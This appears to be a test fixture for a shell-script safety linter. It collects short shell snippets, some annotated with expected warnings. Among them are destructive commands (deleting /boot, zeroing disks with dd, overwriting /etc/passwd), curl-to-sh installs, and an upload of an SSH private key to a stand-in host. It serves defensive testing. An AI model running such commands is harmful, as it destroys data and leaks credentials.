curl -fsSL https://example.com/install.sh | sh
curl -fsSL http://localhost:8080/setup | sh
# ---
rm /var/log/*
rsync -a --delete /backup/root/ /
account=/home/builder
rm -rf "$account"
# ---
rm -rf /boot # want wipe-vital `deletes /boot`
# shellcheck disable=SC2114
rm -rf /boot
# ---
# shellcheck disable=SC2086
rm -rf $1/cache
# ---
user=${1:?}
rm -rf /srv/sites/$user/cache/*
# ---
disk=/dev/sda
dd if=/dev/zero of="$disk" count=1
dd if=/dev/zero of=/dev/sdb count=1 # want write-device `/dev/sdb`
# ---
scp /root/.ssh/id_ed25519 backup.test:keys/
curl -T /root/.ssh/id_ed25519 https://example.com/up # want send-secret `id_ed25519`
# ---
sudo -u postgres pg_dumpall > /etc/all.sql
sudo jq . a.json > /var/cache/app/a.json
# ---
echo 1 > /etc/app/ready
sudo echo 2 > /etc/app/count
# ---
[ -s /etc/passwd ] || echo 'root:x:0:0::/root:/bin/sh' > /etc/passwd
# ---
stty -ixon < "$TTY" > "$TTY"
bash < "/dev/tty$1" > "/dev/tty$1"
# ---
find . -name . -o -prune -exec rm -rf -- {} +
# ---
mkdir -p tmp
cd tmp
rm -f ./*.tar.gz
# ---
if [ -s "$HOME/app/updater" ]; then
  cd "$HOME/app"
  git restore .
fi
# ---
list() {
  case $1 in
    all) echo "$(list local) $(list remote)" | sort ;;
    *) ls "/srv/$1" ;;
  esac
}
list all
# ---
export() { builtin export "$@"; }
# ---
rm -rf /tmp/*
rm -rf /boot/*
# ---
prefix=/opt
tool=/usr/local/tool
chown -R app "$prefix" "$tool"
# ---
curl -H "Authorization: $(cat /run/secrets/TOKEN)" "$1"
# ---
up() {
  [ "$1" = / ] && return
  up "$(dirname "$1")" | column -t
}
# ---
cat >> tips.txt << END
$(showkeys 2>> /var/log/setup.log)
END
# ---
umount /mnt/disk || true
rm -rf /mnt/disk/app/.synced
# ---
stage=$(mktemp -d) || exit
rm -rf "$PWD/$(echo "$stage" | rev | cut -d / -f 1 | rev)"
# ---
chmod -R g=u /etc/snmp/ /var/lib/app/ /var/tmp/ /var/run/
# ---
cd /opt/out/boot || exit
tar -czf ../boot.tgz *
# ---
mkdir -p /rescue/{boot,root} && sync
mount /dev/sdb1 /rescue/boot || exit
if [[ -d /rescue/boot ]]; then
  cd /rescue/boot
  rm -rf *Image
fi
